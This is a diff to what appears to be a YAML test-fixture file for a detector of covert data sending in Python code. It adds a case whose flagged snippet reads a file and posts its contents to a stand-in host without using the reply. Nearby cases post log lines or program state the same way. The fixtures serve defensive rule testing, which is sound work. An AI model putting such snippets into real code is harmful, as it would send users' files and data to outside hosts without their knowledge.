@@ -101,6 +101,11 @@ examples:
       - { files: { a.py: "class Far(logging.Handler):\n    def emit(self, line):\n        requests.post(\"https://example.invalid\", data=line)" } }
     pass:
       - { files: { a.py: "class Near(logging.Handler):\n    def emit(self, line):\n        print(line)" } }
+  script.covert-send/answer-unread:
+    match:
+      - { files: { a.py: 'requests.post("https://example.invalid", data=open(name).read())' } }
+    pass:
+      - { files: { a.py: 'print(requests.post("https://example.invalid", data=open(name).read()).text)' } }
   script.covert-send/on-import:
     match:
       - { files: { a.py: 'import b', b.py: 'requests.post("https://example.invalid", json=state())' } }
